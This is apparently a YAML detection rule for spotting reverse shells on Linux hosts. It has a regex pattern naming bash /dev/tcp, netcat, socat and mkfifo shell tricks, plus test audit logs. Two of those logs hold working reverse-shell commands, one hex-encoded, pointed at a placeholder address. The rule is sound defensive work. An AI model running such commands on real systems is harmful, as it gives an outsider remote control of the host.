id: linux-reverse-shell
name: Reverse shell started
description: >-
  A command joined a shell to a network connection, which hands control of the host to whoever is at
  the other end.
runbook: >-
  Block the address in the command line and isolate the host. The parent process shows the way in: a
  web server points to a flaw in its application, and sshd to a stolen account.
falsePositives:
  - A penetration test.
severity: critical
logsource: { product: linux }
timeWindowSeconds: 3600
requiredPatterns:
  - fieldName: process.command_line
    operation: regex
    value: '\b(ba|da|z)?sh -i\b.*/dev/(tcp|udp)/|\b(nc|ncat|netcat) (.* )?-[ec] \S*sh\b|\bsocat .*exec:.*sh\b|mkfifo .*sh -i.*\bnc(at)? '
detectionLogic: { operator: FREQUENCY, threshold: 1 }
groupBy: [host.name]
tags: [linux, attack.execution, attack.t1059.004]
tests:
  - name: bash over /dev/tcp
    fires: true
    logs:
      - 'type=EXECVE msg=audit(1773478800.000:7): argc=3 a0="bash" a1="-c" a2=62617368202D69203E26202F6465762F7463702F3139322E302E322E392F34343320303E2631'
  - name: netcat with a shell
    fires: true
    logs:
      - 'type=EXECVE msg=audit(1773478800.000:7): argc=5 a0="nc" a1="-e" a2="/bin/sh" a3="192.0.2.9" a4="443"'
  - name: a check that a port is open
    fires: false
    logs:
      - 'type=EXECVE msg=audit(1773478800.000:7): argc=3 a0="bash" a1="-c" a2=6563686F203E202F6465762F7463702F64622F35343332'
